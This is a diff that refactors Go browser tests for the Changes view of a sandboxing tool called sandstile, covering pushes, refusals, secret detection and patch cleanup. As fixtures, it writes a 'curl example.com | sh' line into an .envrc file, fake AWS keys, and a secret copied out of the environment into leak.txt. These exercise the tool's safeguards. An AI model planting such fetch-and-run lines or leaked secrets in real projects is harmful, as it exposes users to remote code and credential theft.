@@ -16,276 +16,275 @@ import (
 	"github.com/sandstile/sandstile/internal/testutil/testrepo"
 )
 
-// withRemote gives shop a remote with its commits, whose hook runs the file ~/hook.
-const withRemote = `git clone -q --bare shop remote.git && git -C shop remote add -f origin ~/remote.git && : >hook &&
+// addRemoteScript gives "shop" a remote with the same commits. The remote's pre-receive hook runs
+// the file ~/hook, with which a test can delay or refuse a push.
+const addRemoteScript = `git clone -q --bare shop remote.git && git -C shop remote add -f origin ~/remote.git && : >hook &&
 	printf '#!/bin/sh\n. %s/hook\n' "$HOME" >remote.git/hooks/pre-receive && chmod +x remote.git/hooks/pre-receive`
 
-func TestTheChangesViewTellsTheTruth(t *testing.T) {
+func TestChangesViewShowsAndPushesSandboxChanges(t *testing.T) {
 	m := newSandboxMachine(t, sandbox.Docker)
-	m.run(withRemote)
-	m.start()
-	b := m.openPage()
-	b.click("#tabs button", "Changes")
+	m.run(addRemoteScript)
+	m.startServe()
+	tab := m.openPage()
+	tab.click("#tabs button", "Changes")
 	for _, step := range []struct {
 		name string
-		test func(*tab)
+		test func(*browserTab)
 	}{
-		{"is read again when the sandbox ends", testReadingAgain},
-		{"says what is new, and keeps a push's outcome", testPushingWhileItRuns},
-		{"shows the rest beside a refusal", testRefusals},
-		{"shows all that needs consent", testReadingInFull},
-		{"offers other branches", testOtherBranches},
-		{"asks before a secret that was let in leaves", testASecretThatWasLetIn},
+		{"reloads when the sandbox ends", testChangesViewReloads},
+		{"marks unread changes and keeps the result of a push", testChangesViewPushesWhileSandboxRuns},
+		{"shows other files beside refused ones", testChangesViewShowsRefusals},
+		{"shows sensitive files in full", testChangesViewShowsSensitiveFilesInFull},
+		{"offers other branches", testChangesViewOffersOtherBranches},
+		{"asks before an accepted secret is pushed", testChangesViewAsksAboutAcceptedSecret},
 	} {
-		t.Run(step.name, func(t *testing.T) { step.test(&tab{m.within(t), b.ctx}) })
+		t.Run(step.name, func(t *testing.T) { step.test(tab.forSubtest(t)) })
 	}
-	t.Run("leaves no copy", func(t *testing.T) { testNoCopyStays(m, &tab{m.within(t), b.ctx}) })
+	t.Run("leaves no copy of a patch", func(t *testing.T) { testPatchCopiesAreRemoved(m, tab.forSubtest(t)) })
 }
 
-// showChanges waits until the view has read a session's.
-func (b *tab) showChanges(session string) {
-	b.t.Helper()
-	b.waitFor("#session", session)
-	evaluate[bool](b, fmt.Sprintf(`session.value = [...session.options].find(o => o.text.split(' ')[0] === %q).value, session.onchange(), true`, session))
-	b.waitFor("#changes-time", "Read at ")
+// showChanges selects a session, and waits until the Changes view has loaded its changes.
+func (tab *browserTab) showChanges(session string) {
+	tab.t.Helper()
+	tab.waitFor("#session", session)
+	evaluate[bool](tab, fmt.Sprintf(`session.value = [...session.options].find(o => o.text.split(' ')[0] === %q).value, session.onchange(), true`, session))
+	tab.waitFor("#changes-time", "Read at ")
 }
 
-// use clicks a button of the view's bar, once that takes clicks.
-func (b *tab) use(button string) {
-	b.t.Helper()
-	b.click("#changes-bar:not([inert]) " + button)
+// clickToolbar clicks a button in the toolbar of the Changes view, once the toolbar is enabled.
+func (tab *browserTab) clickToolbar(button string) {
+	tab.t.Helper()
+	tab.click("#changes-bar:not([inert]) " + button)
 }
 
-func (b *tab) scrollToAndClick(selector string, phrases ...string) {
-	b.t.Helper()
-	b.waitFor(selector, phrases...)
-	evaluate[bool](b, fmt.Sprintf(`%s[%d].scrollIntoView({block: 'center'}), true`, visible(selector), indexWith(b.texts(selector), phrases)))
-	b.click(selector, phrases...)
-}
-
-// auditEveryLook also checks that some elements can be seen without scrolling.
-func (b *tab) auditEveryLook(name string, inView ...string) {
-	b.t.Helper()
-	for _, look := range []struct {
+// assertAccessibleInAllLayouts runs assertAccessible on a phone and in both themes. It also checks
+// that the elements which inView selects can be seen without scrolling.
+func (tab *browserTab) assertAccessibleInAllLayouts(name string, inView ...string) {
+	tab.t.Helper()
+	for _, layout := range []struct {
 		name, scheme  string
 		width, height int64
 	}{{"phone", "light", 360, 740}, {"dark", "dark", 1360, 760}, {"light", "light", 1360, 760}} {
-		b.prefer(look.scheme)
-		b.do(chromedp.EmulateViewport(look.width, look.height))
-		b.audit(name + "-" + look.name)
+		tab.setColorScheme(layout.scheme)
+		tab.do(chromedp.EmulateViewport(layout.width, layout.height))
+		tab.assertAccessible(name + "-" + layout.name)
 		for _, selector := range inView {
-			if !evaluate[bool](b, visible(selector)+`.slice(0, 1).some(e => (r => e.contains(document.elementFromPoint(r.x + r.width / 2, r.y + r.height / 2)))(e.getBoundingClientRect()))`) {
-				b.t.Errorf("%s, %s: %s is out of view", name, look.name, selector)
+			if !evaluate[bool](tab, visibleElementsJS(selector)+`.slice(0, 1).some(e => (r => e.contains(document.elementFromPoint(r.x + r.width / 2, r.y + r.height / 2)))(e.getBoundingClientRect()))`) {
+				tab.t.Errorf("%s, %s: %s is out of view", name, layout.name, selector)
 			}
 		}
 	}
 }
 
-func testReadingAgain(b *tab) {
-	s := b.startSandbox("", "late", "", "until [ -e /tmp/go ]; do sleep 0.1; done; echo a >a.txt; echo b >b.txt")
-	b.run(s.inside("rm work.txt"))
-	b.showChanges("late")
-	b.use("#reread-changes")
-	b.waitFor("#changes-none", "nothing so far")
-	b.waitFor("#changes-time", "while the sandbox was running")
+func testChangesViewReloads(tab *browserTab) {
+	s := tab.startSandbox("", "late", "", "until [ -e /tmp/go ]; do sleep 0.1; done; echo a >a.txt; echo b >b.txt")
+	tab.run(s.inContainer("rm work.txt"))
+	tab.showChanges("late")
+	tab.clickToolbar("#reread-changes")
+	tab.waitFor("#changes-none", "nothing so far")
+	tab.waitFor("#changes-time", "while the sandbox was running")
 
-	// With no click, it reads a running sandbox again once its clock has moved on.
-	b.waitFor("#changes-bar:not([inert])")
-	b.run(s.inside("echo a >a.txt"))
-	evaluate[bool](b, "performance.now = (now => () => now() + 3600e3)(performance.now.bind(performance)), true")
-	b.waitForExactly("#reports summary code", "a.txt")
+	// The view reloads the changes of a running sandbox by itself, once enough time has passed.
+	tab.waitFor("#changes-bar:not([inert])")
+	tab.run(s.inContainer("echo a >a.txt"))
+	evaluate[bool](tab, "performance.now = (now => () => now() + 3600e3)(performance.now.bind(performance)), true")
+	tab.waitForExactly("#reports summary code", "a.txt")
 
-	b.run(s.inside("touch /tmp/go"))
-	s.wantExit(0)
-	b.waitForExactly("#reports summary code", "a.txt", "b.txt")
-	b.waitFor("#changes-time", "after the sandbox had ended")
-	b.waitForExactly("#changes-none")
+	tab.run(s.inContainer("touch /tmp/go"))
+	s.assertExit(0)
+	tab.waitForExactly("#reports summary code", "a.txt", "b.txt")
+	tab.waitFor("#changes-time", "after the sandbox had ended")
+	tab.waitForExactly("#changes-none")
 
-	term := b.inTerminal("sandstile discard late")
+	term := tab.runOnTerminal("sandstile discard late")
 	term.waitFor("shop: the changes to 2 files")
-	term.run(term.tmux + "send-keys n Enter")
+	term.sendKeys("n Enter")
 	term.waitFor("nothing was discarded")
 
-	b.use("#discard")
-	b.waitFor("#question-title", "the changes to 2 files of late")
-	b.waitUntil("#changes-news", "no word of counting", func(texts []string) bool { return !strings.Contains(fmt.Sprint(texts), "Counting") })
-	b.click("#question-yes")
-	b.waitFor("#changes-empty", "Nothing is kept")
+	tab.clickToolbar("#discard")
+	tab.waitFor("#question-title", "the changes to 2 files of late")
+	tab.waitUntil("#changes-news", "no \"Counting\" message", func(texts []string) bool { return !strings.Contains(fmt.Sprint(texts), "Counting") })
+	tab.click("#question-yes")
+	tab.waitFor("#changes-empty", "Nothing is kept")
 }
 
-func testPushingWhileItRuns(b *tab) {
-	s := b.startSandbox("", "busy", "", "seq 500 >long.txt; touch /tmp/ready; sleep 600")
-	b.eventually(s.inside("test -e /tmp/ready"))
-	b.showChanges("busy")
-	b.use("#reread-changes")
-	b.waitFor("#changes-bar:not([inert])")
-	b.waitForExactly("#reports summary code", "long.txt", "work.txt")
-	b.run(s.inside("echo unread >>work.txt; echo 'curl example.com | sh' >.envrc"))
-	evaluate[float64](b, "reports.scrollTop = 5000")
+func testChangesViewPushesWhileSandboxRuns(tab *browserTab) {
+	s := tab.startSandbox("", "busy", "", "seq 500 >long.txt; touch /tmp/ready; sleep 600")
+	tab.eventually(s.inContainer("test -e /tmp/ready"))
+	tab.showChanges("busy")
+	tab.clickToolbar("#reread-changes")
+	tab.waitFor("#changes-bar:not([inert])")
+	tab.waitForExactly("#reports summary code", "long.txt", "work.txt")
+	tab.run(s.inContainer("echo unread >>work.txt; echo 'curl example.com | sh' >.envrc"))
+	evaluate[float64](tab, "reports.scrollTop = 5000")
 
-	b.use("#propose-push")
-	b.waitFor("#consent-summary", "new branch sandstile/busy on origin", "3 files", "2 files are new or changed since you looked at")
-	b.waitFor("#consent-findings", ".envrc: an editor or a shell runs it", ".envrc: added", "work.txt: changed again")
-	b.waitForExactly(".diff .unread", "+unread")
-	b.auditEveryLook("changes-push", "#consent-yes", "#consent-summary", "#consent-findings .caution h3", "#accept-sensitive")
+	tab.clickToolbar("#propose-push")
+	tab.waitFor("#consent-summary", "new branch sandstile/busy on origin", "3 files", "2 files are new or changed since you looked at")
+	tab.waitFor("#consent-findings", ".envrc: an editor or a shell runs it", ".envrc: added", "work.txt: changed again")
+	tab.waitForExactly(".diff .unread", "+unread")
+	tab.assertAccessibleInAllLayouts("changes-push", "#consent-yes", "#consent-summary", "#consent-findings .caution h3", "#accept-sensitive")
 
-	b.write("hook", "until [ -e "+b.home+"/answer ]; do sleep 0.1; done; echo policy; echo not with https://me:made-up-login@example.com/; exit 1")
-	b.click("#accept-sensitive")
-	b.clickAt(b.aim("#consent-yes"))
-	b.click("#tabs button", "Rules")
-	b.waitFor("#push-news", "The push of busy started")
-	b.write("answer", "")
-	b.waitFor("#push-news", "The push of busy failed", "shop: origin did not take sandstile/busy", "git push: remote: policy; remote: not with https://[redacted]@example.com")
-	b.auditEveryLook("push-failed", "#push-news strong")
-	b.run("sandstile session list && ! sandstile session list --json | grep made-up-login", "failed: origin did not take sandstile/busy")
-	b.click("#push-news button", "Close")
-	b.waitForExactly("#push-news .push")
+	tab.writeFile("hook", "until [ -e "+tab.home+"/answer ]; do sleep 0.1; done; echo policy; echo not with https://me:made-up-login@example.com/; exit 1")
+	tab.click("#accept-sensitive")
+	tab.hoverAndClick("#consent-yes")
+	tab.click("#tabs button", "Rules")
+	tab.waitFor("#push-news", "The push of busy started")
+	tab.writeFile("answer", "")
+	tab.waitFor("#push-news", "The push of busy failed", "shop: origin did not take sandstile/busy", "git push: remote: policy; remote: not with https://[redacted]@example.com")
+	tab.assertAccessibleInAllLayouts("push-failed", "#push-news strong")
+	tab.run("sandstile session list && ! sandstile session list --json | grep made-up-login", "failed: origin did not take sandstile/busy")
+	tab.click("#push-news button", "Close")
+	tab.waitForExactly("#push-news .push")
 
-	b.write("hook", "")
-	b.run("sandstile push busy --yes --no-pr --accept-sensitive")
-	b.waitFor("#push-news", "The push of busy was done", "to sandstile/busy on origin")
-	b.click("#tabs button", "Changes")
-	b.waitFor("#push-history", "was done", "Earlier pushes: 1")
+	tab.writeFile("hook", "")
+	tab.run("sandstile push busy --yes --no-pr --accept-sensitive")
+	tab.waitFor("#push-news", "The push of busy was done", "to sandstile/busy on origin")
+	tab.click("#tabs button", "Changes")
+	tab.waitFor("#push-history", "was done", "Earlier pushes: 1")
 
-	b.use("#discard")
-	b.waitFor("#question-title", "3 files")
-	b.run(s.inside("echo late >late.txt"))
-	b.click("#question-yes")
-	b.waitFor("#question", "Nothing was deleted", "the changes to 4 files")
-	b.auditEveryLook("discard", "#question-yes")
-	b.click("#question-no")
-	s.wantExit(1)
-	b.waitFor("#reports summary", "late.txt")
+	tab.clickToolbar("#discard")
+	tab.waitFor("#question-title", "3 files")
+	tab.run(s.inContainer("echo late >late.txt"))
+	tab.click("#question-yes")
+	tab.waitFor("#question", "Nothing was deleted", "the changes to 4 files")
+	tab.assertAccessibleInAllLayouts("discard", "#question-yes")
+	tab.click("#question-no")
+	s.assertExit(1)
+	tab.waitFor("#reports summary", "late.txt")
 }
 
-func testRefusals(b *tab) {
-	b.run(runIn("--name refused", "echo one >kept.txt; echo two >>kept.txt; echo more >>new.txt; echo good >good.txt; echo '[submodule \"a\"]' >.gitmodules; echo "+realKey[:8]+"''"+realKey[8:]+" >leak.txt"))
-	b.showChanges("refused")
-	b.waitFor("#reports .refused", "The check refuses these", ".gitmodules: it changes a submodule", "leak.txt")
-	b.waitFor(".diff .plus", "+good")
-	b.auditEveryLook("changes-refused")
+func testChangesViewShowsRefusals(tab *browserTab) {
+	tab.run(inSandbox("--name refused", "echo one >kept.txt; echo two >>kept.txt; echo more >>new.txt; echo good >good.txt; echo '[submodule \"a\"]' >.gitmodules; echo "+realKey[:8]+"''"+realKey[8:]+" >leak.txt"))
+	tab.showChanges("refused")
+	tab.waitFor("#reports .refused", "The check refuses these", ".gitmodules: it changes a submodule", "leak.txt")
+	tab.waitFor(".diff .plus", "+good")
+	tab.assertAccessibleInAllLayouts("changes-refused")
 	for _, name := range []string{".gitmodules", "leak.txt"} {
-		b.click(`#reports[aria-busy=false] .refused [aria-label="Leave out ` + name + `"]`)
-		b.waitFor("#changes-excluded", name)
+		tab.click(`#reports[aria-busy=false] .refused [aria-label="Leave out ` + name + `"]`)
+		tab.waitFor("#changes-excluded", name)
 	}
 
-	b.use("#propose-push") // which Apply does not share
-	b.waitFor("#reports .refused", "Refused, so this cannot be pushed", "new.txt: the change builds on uncommitted work")
-	b.waitFor(".diff .plus", "+good")
-	b.use("#propose-apply")
-	b.waitFor("#undone-label", "Delete my uncommitted work in 1 file")
-	b.waitFor("#consent-summary", "3 files, and 2 left out")
-	b.click(`#consent [aria-label="Leave out kept.txt"]`)
-	b.waitFor("#consent-summary", "2 files, and 3 left out")
-	b.clickAt(b.aim("#consent-yes"))
-	b.waitFor("#changes-news", "Applied the changes to 2 files")
-	b.run("cd shop && cat kept.txt good.txt && rm good.txt && test ! -e leak.txt -a ! -e .gitmodules", "uncommitted\ngood\n")
+	tab.clickToolbar("#propose-push") // The next refusal applies only to a push.
+	tab.waitFor("#reports .refused", "Refused, so this cannot be pushed", "new.txt: the change builds on uncommitted work")
+	tab.waitFor(".diff .plus", "+good")
+	tab.clickToolbar("#propose-apply")
+	tab.waitFor("#undone-label", "Delete my uncommitted work in 1 file")
+	tab.waitFor("#consent-summary", "3 files, and 2 left out")
+	tab.click(`#consent [aria-label="Leave out kept.txt"]`)
+	tab.waitFor("#consent-summary", "2 files, and 3 left out")
+	tab.hoverAndClick("#consent-yes")
+	tab.waitFor("#changes-news", "Applied the changes to 2 files")
+	tab.run("cd shop && cat kept.txt good.txt && rm good.txt && test ! -e leak.txt -a ! -e .gitmodules", "uncommitted\ngood\n")
 }
 
-func testReadingInFull(b *tab) {
-	b.run(runIn("--name large", `for i in $(seq 20); do yes "filler $i $(seq -s '' 99)" | head -c 250000 >large$i.txt; done; mkdir -p z/.husky; cd z/.husky
+func testChangesViewShowsSensitiveFilesInFull(tab *browserTab) {
+	tab.run(inSandbox("--name large", `for i in $(seq 20); do yes "filler $i $(seq -s '' 99)" | head -c 250000 >large$i.txt; done; mkdir -p z/.husky; cd z/.husky
 		{ yes "# $(seq -s '' 400)" | head -n 300; echo run at the end; } >long; printf '#\0\nrun past a NUL \351\n' >nul; printf '\377\376r\0u\0n\0 \0w\0i\0d\0e\0\n\0' >wide
 		echo "aws_access_key_id = AKIA""Q3ZV7NW2XK5TJ6RB" >../keys.ini`))
-	b.showChanges("large")
+	tab.showChanges("large")
 	hidden := []string{`+run past a NUL \xe9`, "+run wide"}
 	for _, line := range hidden {
-		b.waitFor("#reports details:has(.tag.caution)", line)
+		tab.waitFor("#reports details:has(.tag.caution)", line)
 	}
-	b.scrollToAndClick(".pager button", "Next part")
-	b.waitFor("#reports details:has(.tag.caution)", "Part 2, the last", "+run at the end")
-	b.waitForExactly(`details:has(.tag.caution) [data-now="301"]`, "+run at the end")
-	b.picture("changes-long")
-	b.wantFailure("sandstile push large", append(hidden, "+run at the end", "give --accept-")...)
+	tab.scrollToAndClick(".pager button", "Next part")
+	tab.waitFor("#reports details:has(.tag.caution)", "Part 2, the last", "+run at the end")
+	tab.waitForExactly(`details:has(.tag.caution) [data-now="301"]`, "+run at the end")
+	tab.screenshot("changes-long")
+	tab.runFailing("sandstile push large", append(hidden, "+run at the end", "give --accept-")...)
 
-	b.use("#propose-push")
-	b.waitFor("#consent-findings", "These look like secrets", "z/keys.ini:1")
-	b.waitFor("#secrets-label", "secret in 1 file")
-	if evaluate[bool](b, "document.body.textContent.includes('Q3ZV7NW2XK5TJ6RB')") {
-		b.t.Error("the page has the secret in full")
+	tab.clickToolbar("#propose-push")
+	tab.waitFor("#consent-findings", "These look like secrets", "z/keys.ini:1")
+	tab.waitFor("#secrets-label", "secret in 1 file")
+	if evaluate[bool](tab, "document.body.textContent.includes('Q3ZV7NW2XK5TJ6RB')") {
+		tab.t.Error("the page has the secret in full")
 	}
-	b.click("#accept-sensitive")
-	b.click("#accept-secrets")
-	b.clickAt(b.aim("#consent-yes"))
-	b.waitFor("#push-history", "The push of large was done")
+	tab.click("#accept-sensitive")
+	tab.click("#accept-secrets")
+	tab.hoverAndClick("#consent-yes")
+	tab.waitFor("#push-history", "The push of large was done")
 }
 
-func testOtherBranches(b *tab) {
-	b.run(runIn("--name branched", `git checkout -qb fix; echo fixed >fix.txt; git add fix.txt; git commit -qm fix; git checkout -q main
+func testChangesViewOffersOtherBranches(tab *browserTab) {
+	tab.run(inSandbox("--name branched", `git checkout -qb fix; echo fixed >fix.txt; git add fix.txt; git commit -qm fix; git checkout -q main
 		echo later >later.txt; git add later.txt; git stash -q -- later.txt`))
-	b.showChanges("branched")
-	b.waitFor("#changes-rest", "The branch fix (1 file, 1 commit)", "stash@{0}")
-	b.waitForExactly("#changes-none", "The work tree has no changes of its own.")
-	b.auditEveryLook("changes-branches", "#changes-from")
-	b.click(`#changes-rest [aria-label^="Show the branch fix"]`)
-	b.waitForExactly(".diff .plus", "+fixed")
-	b.use("#propose-push")
-	b.waitFor("#consent-summary", "from fix", "1 file", "Nothing is new")
-	b.clickAt(b.aim("#consent-yes"))
-	b.waitFor("#push-history", "was done")
-	b.run("git -C remote.git show sandstile/branched:fix.txt", "fixed")
-	b.run("sandstile resume branched -- sh -c 'echo again >again.txt' && sandstile session list | grep '^branched '", "done: Pushed ")
-	b.do(chromedp.Focus(chromedp.CSS("#changes-bar:not([inert]) #changes-from")))
-	b.press(kb.Home)
-	b.waitForExactly(".diff .plus", "+again")
-	b.use("#discard")
-	b.waitFor("#question", "the branch fix (1 file, 1 commit)", "the stash entry stash@{0}")
-	b.click("#question-no")
+	tab.showChanges("branched")
+	tab.waitFor("#changes-rest", "The branch fix (1 file, 1 commit)", "stash@{0}")
+	tab.waitForExactly("#changes-none", "The work tree has no changes of its own.")
+	tab.assertAccessibleInAllLayouts("changes-branches", "#changes-from")
+	tab.click(`#changes-rest [aria-label^="Show the branch fix"]`)
+	tab.waitForExactly(".diff .plus", "+fixed")
+	tab.clickToolbar("#propose-push")
+	tab.waitFor("#consent-summary", "from fix", "1 file", "Nothing is new")
+	tab.hoverAndClick("#consent-yes")
+	tab.waitFor("#push-history", "was done")
+	tab.run("git -C remote.git show sandstile/branched:fix.txt", "fixed")
+	tab.run("sandstile resume branched -- sh -c 'echo again >again.txt' && sandstile session list | grep '^branched '", "done: Pushed ")
+	tab.do(chromedp.Focus(chromedp.CSS("#changes-bar:not([inert]) #changes-from")))
+	tab.press(kb.Home)
+	tab.waitForExactly(".diff .plus", "+again")
+	tab.clickToolbar("#discard")
+	tab.waitFor("#question", "the branch fix (1 file, 1 commit)", "the stash entry stash@{0}")
+	tab.click("#question-no")
 }
 
-func testASecretThatWasLetIn(b *tab) {
-	b.run("export AWS_SECRET_ACCESS_KEY=" + testrepo.RandomText(1, 40) + " && " +
-		runIn("--name leaky --env AWS_SECRET_ACCESS_KEY --accept-secrets", "echo $AWS_SECRET_ACCESS_KEY >leak.txt"))
-	b.showChanges("leaky")
-	b.use("#propose-push")
-	b.waitFor("#consent-findings", "leak.txt:1: it looks like a secret that you let into the sandbox")
-	b.waitForExactly(".diff .plus", "+"+strings.Repeat("*", 40))
-	b.waitFor("#secrets-label", "in 1 file")
-	b.click("#consent-no")
+func testChangesViewAsksAboutAcceptedSecret(tab *browserTab) {
+	tab.run("export AWS_SECRET_ACCESS_KEY=" + testrepo.RandomText(1, 40) + " && " +
+		inSandbox("--name leaky --env AWS_SECRET_ACCESS_KEY --accept-secrets", "echo $AWS_SECRET_ACCESS_KEY >leak.txt"))
+	tab.showChanges("leaky")
+	tab.clickToolbar("#propose-push")
+	tab.waitFor("#consent-findings", "leak.txt:1: it looks like a secret that you let into the sandbox")
+	tab.waitForExactly(".diff .plus", "+"+strings.Repeat("*", 40))
+	tab.waitFor("#secrets-label", "in 1 file")
+	tab.click("#consent-no")
 }
 
-func testNoCopyStays(m *machine, b *tab) {
-	mark := fmt.Sprint("copied at ", time.Now().UnixNano())
-	b.run(runIn("--name copied", "echo "+mark+" >work.txt"))
-	copies := "grep -rlsF '+" + mark + "' /tmp/sandstile-* " + stateFolder + " | grep -v /sandboxes/ | xargs -r dirname | sort -u | wc -l"
-	wantCopies := func(count int) {
-		b.t.Helper()
-		if got := strings.TrimSpace(b.run(copies)); got != fmt.Sprint(count) {
-			b.t.Errorf("there are %s copies of the patch, want %d", got, count)
+// testPatchCopiesAreRemoved checks that the copy of a patch that a proposed push makes is removed
+// after a crash and after a discard. It needs the parent test's machine in order to restart serve.
+func testPatchCopiesAreRemoved(m *machine, tab *browserTab) {
+	marker := fmt.Sprint("copied at ", time.Now().UnixNano())
+	tab.run(inSandbox("--name copied", "echo "+marker+" >work.txt"))
+	countCopies := "grep -rlsF '+" + marker + "' /tmp/sandstile-* " + stateFolder + " | grep -v /sandboxes/ | xargs -r dirname | sort -u | wc -l"
+	assertCopies := func(count int) {
+		tab.t.Helper()
+		if got := strings.TrimSpace(tab.run(countCopies)); got != fmt.Sprint(count) {
+			tab.t.Errorf("there are %s copies of the patch, want %d", got, count)
 		}
 	}
 	propose := func() {
-		b.use("#propose-push")
-		b.waitFor("#consent-summary", "sandstile/copied")
+		tab.clickToolbar("#propose-push")
+		tab.waitFor("#consent-summary", "sandstile/copied")
 	}
-	// askInTerminal starts a push that waits for its answer.
-	askInTerminal := func() (kill func()) {
-		push := b.command("exec sandstile push copied >asked 2>&1")
-		assert.Must(push.StdinPipe())(b.t)
-		b.write("asked", "")
-		assert.NoError(b.t, push.Start())
-		b.eventually("cat asked", "Push this?")
+	// startWaitingPush starts `sandstile push`, which then waits for the user's confirmation.
+	startWaitingPush := func() (kill func()) {
+		push := tab.command("exec sandstile push copied >asked 2>&1")
+		assert.Must(push.StdinPipe())(tab.t)
+		tab.writeFile("asked", "")
+		assert.NoError(tab.t, push.Start())
+		tab.eventually("cat asked", "Push this?")
 		return func() {
-			assert.NoError(b.t, push.Process.Kill())
+			assert.NoError(tab.t, push.Process.Kill())
 			_ = push.Wait()
 		}
 	}
 
-	b.showChanges("copied")
+	tab.showChanges("copied")
 	propose()
-	askInTerminal()()
-	wantCopies(2)
-	b.run("sandstile session list")
-	wantCopies(1)
-	m.kill()
-	m.start()
-	wantCopies(0)
+	killPush := startWaitingPush()
+	killPush()
+	assertCopies(2)
+	tab.run("sandstile session list")
+	assertCopies(1)
+	m.killServe()
+	m.startServe()
+	assertCopies(0)
 
-	b.do(chromedp.Reload())
-	b.waitFor("#push-news", "The push of busy was done") // which has outlasted serve and the page
+	tab.do(chromedp.Reload())
+	tab.waitFor("#push-news", "The push of busy was done") // This result has survived the restart and the reload.
 	propose()
-	defer askInTerminal()()
-	wantCopies(2)
-	b.run("sandstile discard copied")
-	wantCopies(0)
-	b.waitFor("#changes-empty", "Nothing is kept")
+	killPush = startWaitingPush()
+	defer killPush()
+	assertCopies(2)
+	tab.run("sandstile discard copied")
+	assertCopies(0)
+	tab.waitFor("#changes-empty", "Nothing is kept")
 }
